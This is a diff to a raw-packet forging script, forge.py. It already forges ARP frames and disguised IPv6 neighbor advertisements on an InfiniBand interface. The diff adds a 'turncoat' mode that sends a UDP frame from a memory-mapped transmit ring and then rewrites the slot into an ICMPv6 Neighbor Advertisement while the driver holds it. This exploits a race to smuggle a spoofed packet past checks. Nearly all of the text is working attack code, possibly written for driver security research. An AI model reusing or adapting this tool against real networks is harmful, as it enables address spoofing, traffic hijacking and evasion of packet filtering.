@@ -4,13 +4,16 @@
 
     forge.py arp SOURCE_MAC SENDER_MAC SENDER_IP
     forge.py disguised-advert SOURCE_MAC IP
+    forge.py turncoat SOURCE_MAC IP
 """
 
+import mmap
 import socket
 import struct
 import sys
 
-SOL_PACKET, PACKET_VNET_HDR = 263, 15
+SOL_PACKET, PACKET_TX_RING, PACKET_VNET_HDR = 263, 13, 15
+TP_STATUS_SEND_REQUEST = 1
 ICMP6_OFFSET = 14 + 40
 
 
@@ -50,9 +53,38 @@ def disguised_advert(source, ip):
             addresses + struct.pack("!HH", disguise, check) + body)
 
 
+def to_nobody(source, ip, protocol, start):
+    """For a MAC and an address that the driver will wait for in vain."""
+    addresses = (socket.inet_pton(socket.AF_INET6, ip) +
+                 socket.inet_pton(socket.AF_INET6, "2001:db8::dead"))
+    body = start.ljust(1400, b"\0")
+    return (vnet_header() + mac("02000000dead") + mac(source) +
+            struct.pack("!HIHBB", 0x86dd, 6 << 28, len(body), protocol, 255) +
+            addresses + body)
+
+
+def send_turncoat(link, source, ip):
+    """UDP from a packet ring, which becomes an NA while the driver has it."""
+    size = mmap.PAGESIZE
+    link.setsockopt(SOL_PACKET, PACKET_TX_RING,
+                    struct.pack("4I", size, 1, size, 1))
+    ring = mmap.mmap(link.fileno(), size)
+    before = to_nobody(source, ip, 17, struct.pack("!3H", 9, 9, 1400))
+    after = to_nobody(source, ip, 58, b"\x88")
+    slot = slice(32, 32 + len(before))
+
+    ring[slot] = before
+    struct.pack_into("LI", ring, 0, TP_STATUS_SEND_REQUEST, len(before))
+    link.send(b"", socket.MSG_DONTWAIT)
+    ring[slot] = after
+
+
 FRAMES = {"arp": arp, "disguised-advert": disguised_advert}
 
 with socket.socket(socket.AF_PACKET, socket.SOCK_RAW) as link:
     link.setsockopt(SOL_PACKET, PACKET_VNET_HDR, 1)
     link.bind(("ib0", 0))
-    link.send(FRAMES[sys.argv[1]](*sys.argv[2:]))
+    if sys.argv[1] == "turncoat":
+        send_turncoat(link, *sys.argv[2:])
+    else:
+        link.send(FRAMES[sys.argv[1]](*sys.argv[2:]))
